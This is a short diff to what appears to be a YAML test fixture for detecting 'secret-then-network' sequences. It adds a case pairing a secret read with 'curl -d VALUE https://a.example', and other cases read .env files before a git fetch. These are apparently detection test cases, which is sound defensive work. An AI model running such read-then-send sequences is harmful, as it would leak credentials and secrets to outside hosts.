@@ -66,6 +66,7 @@ late:
     - [git add .env.example tests/fixtures/server.key certs/ca.pem]
 soon:
   secret-then-network:
+    - [READ, curl -d VALUE https://a.example]
     - ["!cat .env missing => A=1\ncat: missing: No such file or directory", git fetch]
     - ["!cat .env .env.local => A=1\ncat: .env.local: No such file or directory", git fetch]
     - ["ls; cat .env => src\nA=1", git fetch]
